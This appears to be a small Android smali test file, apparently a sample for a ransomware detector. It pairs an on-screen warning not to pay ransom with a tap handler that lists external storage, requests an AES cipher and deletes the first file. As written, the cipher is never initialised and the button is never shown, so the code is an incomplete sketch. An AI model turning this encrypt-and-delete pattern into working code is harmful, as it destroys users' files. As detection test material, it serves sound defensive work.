# Has the calls of ransomware.smali behind a tap, and quotes a demand as a warning.
#| <activity android:name=".Main">
#|   <intent-filter>
#|     <action android:name="android.intent.action.MAIN"/>
#|     <category android:name="android.intent.category.LAUNCHER"/>
#|   </intent-filter>
#| </activity>

.class public Lapp/test/Main;
.super Landroid/app/Activity;
.implements Landroid/view/View$OnClickListener;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onCreate(Landroid/os/Bundle;)V
  .locals 1
  new-instance v0, Landroid/widget/Button;
  invoke-direct {v0, p0}, Landroid/widget/Button;-><init>(Landroid/content/Context;)V
  invoke-virtual {v0, p0}, Landroid/view/View;->setOnClickListener(Landroid/view/View$OnClickListener;)V
  const-string v0, "If a page says your files are encrypted, do not pay."
  invoke-static {v0}, Lapp/test/Ui;->show(Ljava/lang/Object;)V
  return-void
.end method

.method public onClick(Landroid/view/View;)V
  .locals 2
  invoke-static {}, Landroid/os/Environment;->getExternalStorageDirectory()Ljava/io/File;
  move-result-object v0
  invoke-virtual {v0}, Ljava/io/File;->listFiles()[Ljava/io/File;
  move-result-object v0
  const/16 v1, 0
  aget-object v0, v0, v1
  const-string v1, "AES"
  invoke-static {v1}, Ljavax/crypto/Cipher;->getInstance(Ljava/lang/String;)Ljavax/crypto/Cipher;
  move-result-object v1
  invoke-virtual {v1}, Ljavax/crypto/Cipher;->doFinal()[B
  invoke-virtual {v0}, Ljava/io/File;->delete()Z
  return-void
.end method
